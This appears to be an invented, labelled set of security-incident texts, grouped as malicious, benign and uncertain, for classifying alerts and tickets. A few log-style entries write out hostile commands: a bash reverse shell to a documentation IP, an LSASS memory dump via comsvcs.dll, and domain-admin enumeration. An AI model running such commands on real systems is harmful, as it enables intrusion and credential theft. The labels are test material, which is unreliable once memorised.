# Invented, model-labelled incident texts: tickets, alerts, mails, shift notes and log lines.
MALICIOUS:
  rclone-night: 'Between 01:00 and 04:00 a renamed copy of rclone sent 340 GB from the legal share to Mega. This morning the CEO got an email threatening to publish the documents unless we pay.'
  files-renamed: "Everything on the S: drive now ends in .krypt and won't open. There is a text file in every folder telling us to pay in bitcoin within 72 hours. Please help!!"
  card-skimmer: 'Obfuscated JavaScript was injected into the checkout page. It copies card numbers as customers type them and sends them to a lookalike analytics domain.'
  pool-traffic: 'All nodes of the staging cluster are at 100% CPU. An unknown pod runs a binary named kdevtmpfsi that talks to a Monero pool over stratum+tcp, and a cron entry brings it back after we kill it.'
  iis-child: "w3wp.exe on the Exchange server launched cmd.exe /c whoami and net group \"domain admins\" /domain. A new file, help.aspx, sits in the owa\\auth folder and evaluates whatever is posted to it."
  trail-stopped: 'CloudTrail: an access key belonging to ci-deploy was used from a Tor exit node to call CreateUser, AttachUserPolicy (AdministratorAccess) and StopLogging. Nobody on the platform team made these calls.'
  defender-off: "Shift note: on FIN-22 somebody turned off Defender real-time protection, excluded C:\\ProgramData, dropped svch0st.exe there and made a scheduled task to run it at logon. Security log was cleared at 03:14. No change ticket exists."
  helpdesk-reset: 'A caller posing as the CFO talked the service desk into resetting his password and MFA. The real CFO was on a plane. The account was then used to approve two wire transfers.'
  reopened-ticket: 'This was closed as a false positive on Monday. That was wrong. The binary is a Cobalt Strike loader, and the operator has since moved to two file servers.'
  sqli-dump: 'WAF was in detect-only mode. Requests with UNION SELECT against /product.php returned 200 and the users table, with password hashes, was pulled out. The data is now offered for sale on a forum.'
  not-a-drill: 'Checked with the red team: this is not them. Someone replicated the krbtgt hash from DC01 using a workstation and is now logging on to servers with forged tickets.'
  av-missed: 'Antivirus found nothing, but memory analysis shows shellcode injected into explorer.exe and a keylogger writing to AppData. The machine is definitely infected.'
  dns-txt: 'The resolver shows 48,000 TXT queries from HR-LT-09 to long random subdomains of a domain registered last week. Decoding the labels gives pieces of our salary spreadsheet.'
  entered-password: "Hi, I clicked the link in the DocuSign mail and typed my password on the page. Now colleagues say they're getting the same mail from me, and I can't log in any more."
  bucket-emptied: 'Someone used a key leaked on GitHub to download and then delete every object in the prod bucket, leaving a note that demands payment for their return.'
  consent-app: 'Several staff granted consent to an app called "0ffice Viewer" after a phishing mail. The app has been reading their mail through Graph for nine days and forwarding invoices outside.'
  macro-to-dll: 'EDR: WINWORD.EXE spawned cmd.exe, which fetched a DLL from hxxp://203.0.113[.]14/a.dat and started it with regsvr32. The host has called out to the same address every 60 seconds since.'
  minidump-line: "4688 New Process: rundll32.exe C:\\Windows\\System32\\comsvcs.dll, MiniDump 712 C:\\Users\\Public\\l.bin full  Parent: wmiprvse.exe  Account: svc_print"
  bash-tcp: 'auditd: uid=www-data exe=/bin/bash cmd="bash -i >& /dev/tcp/192.0.2.55/4444 0>&1", followed by cat /etc/shadow and a new key appended to /root/.ssh/authorized_keys'
  captcha-paste: 'User followed a fake CAPTCHA page, pressed Win+R and pasted a command. mshta then pulled a remote script, and saved browser passwords and cookies were zipped and posted to an external server.'
  preload: 'ps and netstat on db3 hide a process that is visible in /proc. /etc/ld.so.preload points to an unknown library, sshd was replaced with a version that accepts a hardcoded password, and wtmp has been truncated.'
  cookie-replay: "The admin's session cookie was stolen by a reverse-proxy login page and replayed from abroad. Conditional access policies were switched off and a new Global Administrator was created."
  vpn-appliance: "The VPN appliance was exploited through an unpatched flaw. The vendor's integrity checker found modified files and an implant that harvests the passwords of everyone who logs in."
  site-replaced: 'Our home page has been replaced with a political message and a skull. The admin password for the CMS was changed and we are locked out.'
BENIGN:
  slow-laptop: "User thought her laptop had a virus because it was slow. Full scan came back clean; the disk was 99% full. Freed space and it's fine now."
  stale-phone: "Account lockouts for j.okafor traced to her phone, which still had the old Wi-Fi password after yesterday's change. Updated it and the failures stopped."
  procdump-support: 'DBA ran procdump against sqlservr.exe because vendor support asked for a dump for case 88213. LSASS was not touched. OK to close.'
  sccm-encoded: 'Alert for encoded PowerShell on 300 hosts. Parent is CcmExec.exe and the decoded script is our own hardware inventory. Closing as expected activity.'
  onedrive-move: 'Mass deletion alert: the user moved her project folder to the new Teams site as part of the migration. All the files are there.'
  sale-traffic: 'Suspected DDoS at 10:00 was real customers responding to the marketing email. Orders rose in step with the traffic.'
  nessus-window: 'The port scan from 10.2.0.15 is our Nessus scanner doing its weekly run. Source and time match the schedule.'
  av-lsass: "Sysmon 10: MsMpEng.exe opened lsass.exe. That is Defender's own engine and it does this on every host in the fleet."
  cert-expired: 'The outage was not an attack. The TLS certificate on the load balancer expired at midnight; it has been renewed.'
  offboard-forward: "A forwarding rule on a departed employee's mailbox was set up by IT at HR's request and sends to his manager internally. Standard offboarding."
  svc-expired: 'Thousands of 4625 events for svc_report are caused by a scheduled job still using the password that was rotated on Friday. The owner updated the job.'
  chrome-task: 'New scheduled task GoogleUpdateTaskMachineUA created by the Chrome installer. Binary is signed by Google LLC, in Program Files, 0/72 on VirusTotal.'
  dlp-auditor: "DLP alert for a large upload by the controller. She was sending year-end files to our external auditors through the approved portal, with her manager's sign-off."
  tabletop: "Reminder: Thursday's tabletop uses a made-up scenario in which attackers deploy ransomware and steal patient data. No real systems are involved."
  typo-password: 'Five failed logons then a success for r.patel from his usual desk at 08:55. He confirmed in person that caps lock was on.'
  rule-too-broad: 'The Mimikatz rule matched the file name of a PDF about defending against Mimikatz that an analyst was reading. Nothing executed. Rule tuned.'
  mass-rename: 'Ransomware heuristic fired on the design share. Cause: a designer batch-renamed 4,000 photos with Adobe Bridge. Files open normally and nothing is encrypted.'
  beacon-telemetry: 'Beacon-like traffic every five minutes from the meeting room PCs turned out to be the Teams Rooms health check. The destination belongs to Microsoft.'
  perimeter-noise: 'Firewall denied inbound probes on 23 and 445 from assorted internet addresses. Everything was dropped; ordinary background noise.'
  holiday-login: 'Impossible travel for m.silva. Called her on the number in the directory: she is at a conference in Lisbon and the other sign-in was the company VPN. Compliant device, MFA passed.'
  gateway-drop: 'Mail gateway quarantined a message with a malicious attachment before delivery. No user received or opened it. No further action.'
  sandbox-sample: 'The Emotet callbacks came from the malware analysis VM, where our analyst was detonating a sample deliberately. It has no route to production.'
  dev-build: 'AV flagged build.exe as Trojan:Win32/Wacatac!ml. The developer compiled it minutes earlier from our repo. Microsoft reviewed the sample and withdrew the detection.'
  cron-logrotate: "Jun 9 06:25:01 app1 CRON[2201]: (root) CMD (/usr/sbin/logrotate /etc/logrotate.conf)\nJun 9 06:25:02 app1 systemd[1]: Finished Daily apt upgrade and clean activities.\nJun 9 06:30:11 app1 sshd[2290]: Accepted publickey for deploy from 10.0.4.2"
UNCERTAIN:
  local-admin: '4720 A user account was created: support2. 4732 added to Administrators.'
  mouse-moved: 'I think my mouse moved by itself yesterday. Might be nothing.'
  cert-util: "certutil.exe made a network connection on a developer's machine. URL not captured."
  lost-laptop: 'A sales laptop was left on a train. Still checking whether the disk was encrypted.'
  says-approved: 'A contractor ran a network scanner on the server VLAN. He says his manager approved it; we have not found a ticket yet.'
  agent-silent: 'The EDR agent on SRV-12 stopped reporting on Tuesday. The server still answers ping.'
  night-badge: 'An admin logged on to the payroll server at 3 am on Sunday. He is on call this week, but no incident was open.'
  vendor-notice: 'A supplier tells us they had a breach and that our data may or may not be affected.'
  fw-line: 'ALLOW TCP 10.1.4.22:51544 -> 203.0.113.80:8443 bytes=18233'
  big-upload: '12 GB went from a marketing laptop to Dropbox. Contents unknown.'
  single-vt: 'updater.exe is unsigned and 2 of 70 engines flag it. Sandbox run timed out.'
  ids-once: 'IDS fired once for possible Cobalt Strike traffic from the guest network. No packet capture is available.'
